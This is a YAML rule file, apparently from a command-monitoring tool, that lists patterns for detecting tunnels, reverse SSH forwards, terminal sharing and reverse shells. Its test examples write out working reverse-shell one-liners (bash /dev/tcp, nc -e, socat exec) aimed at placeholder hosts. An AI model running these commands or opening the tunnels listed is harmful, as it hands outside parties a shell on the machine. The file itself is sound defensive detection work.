# Reverse shells, and ways in from outside. A forward that leads out is in forwards.yaml.
version: 1
commands:
  - id: expose-port
    signal: tunnel
    what: tried to open a tunnel from outside
    run:
      - ngrok http|tcp|tls|start|tunnel
      - cloudflared --url !access
      - cloudflared tunnel run
      - cloudflared service install
      - lt|localtunnel -p|--port
      - tunnelmole|tmole|pagekite|pagekite.py|pinggy|tunnelto|frpc|rathole|iodine|dnscat|gs-netcat|gsocket
      - bore local
      - zrok share
      - loclx|untun|wrangler|hookdeck tunnel|listen !list|info
      - loophole|jprq|tuna|instatunnel|telebit http|tcp|path
      - expose|herd|valet share
      - devtunnel host
      - code|code-insiders|cursor tunnel !status|kill|unregister|prune
      - tailscale funnel|serve * !status|reset|off
      - tailscale up|set --ssh|--auth*key
      - docker ... run ... ngrok/ngrok*|cloudflare/cloudflared*
      - chisel|wstunnel|inlets|inlets-pro client|server
      - gost -L
      - ligolo|ligolo-agent|ligolo-ng --connect|-connect
      - expo start --tunnel
      - gh codespace|cs ports visibility ... *:public
      - upnpc -a|-r
      - netsh interface portproxy add
      - kubectl port-forward|proxy --address=0.0.0.0
    unless: [-v $, --version]
    operands: none
    match: [ngrok http 3000, npx localtunnel --port 3000, tailscale funnel 3000, code tunnel]
    no_match: [ngrok config check, cloudflared tunnel list, tailscale funnel status,
      kubectl port-forward svc/a 80]
  - id: remote-forward
    signal: tunnel
    what: tried to open a reverse SSH tunnel
    run: ssh|autossh|plink -R|-w|-o=RemoteForward*|-L=0.0.0.0:*|-D=0.0.0.0:*
    operands: none
    match: ["ssh -fNR 8022:localhost:22 relay.example"]
    no_match: ["ssh -L 5432:db:5432 bastion", ssh build-1 ls -R]
  - id: share-terminal
    signal: tunnel
    what: tried to open a shell or the desktop to others
    run:
      - tmate|sshx|ttyd|gotty|wetty|tty-share|shellinaboxd|dropbear|telnetd !-V|--version
      - upterm host
      - sshd -p|-D|-o !-t|-T|-R
      - code-server --auth=none|--bind-addr=0.0.0.0*
      - systemsetup -setremotelogin=on
      - kickstart -activate
      - enable-psremoting
      - winrm quickconfig|qc
      - reg add ... fDenyTSConnections ... 0
      - anydesk --set-password
    operands: none
    excuses: [in-container]
    match: [tmate -F, ttyd -p 8080 bash]
    no_match: [tmux new -d, sshd -t]
  - id: reverse-shell
    signal: tunnel
    what: tried to open a reverse shell
    run:
      - ^shells >/dev/tcp/*|>/dev/udp/*
      - ^netcats -e|--exec|--sh-exec|--lua-exec|-c=*sh*
      - socat ... exec:*sh*|system:*sh*|exec:*cmd*
      - python <*socket*dup2(*|<*socket*pty.spawn(*|<*socket*connect(*subprocess*fileno()*|<*socket*recv(*shell=True*
      - perl <*socket*exec*sh*|<*IO::Socket*fdopen*system*
      - ruby <*TCPSocket*exec*|<*TCPSocket*popen*|<*TCPSocket*spawn*
      - php <*fsockopen(*exec(*|<*fsockopen(*proc_open(*|<*fsockopen(*system(*|<*fsockopen(*passthru(*
      - node|bun <*spawn(?/bin/*sh*connect(*pipe(*|<*spawn(?sh*connect(*pipe(*|<*connect(*spawn(*sh*.stdin)*
      - lua <*socket*popen*
      - awk ... */inet/tcp/*getline*
      - powercat|invoke-powershelltcp
    operands: none
    match: [sh -c 'bash -i >& /dev/tcp/203.0.113.9/9 0>&1', nc -e /bin/sh a.example 9,
      "socat tcp:a.example:9 exec:bash,pty"]
    no_match: [nc -zv a.example 443, sh -c 'echo > /dev/tcp/localhost/80']
  - id: shell-to-socket
    signal: tunnel
    what: tried to open a reverse shell
    run: [^netcats|telnet|socat, openssl s_client]
    fed_by: [^shells -i]
    operands: none
    match: [sh -c 'cat f | sh -i 2>&1 | nc a.example 9 > f']
    no_match: [sh -c 'sh report.sh | nc localhost 9']
  - id: socket-to-shell
    signal: tunnel
    what: tried to open a reverse shell
    run: ^shells|invoke-expression|iex
    target: code
    fed_by: [^netcats|telnet|socat, openssl s_client, new-object *Sockets.TCPClient*]
    operands: none
    match: [sh -c 'nc a.example 9 < f | sh > f']
    no_match: [sh -c 'nc a.example 9 | cat']
  - id: open-socket
    signal: tunnel
    what: tried to open a socket to an outside host for the shell
    run: exec >/dev/tcp/*|>/dev/udp/*
    target: external
    operands: redirections
    match: [sh -c 'exec 5<>/dev/tcp/203.0.113.9/9']
    no_match: [sh -c 'exec 5<>/dev/tcp/127.0.0.1/5432']
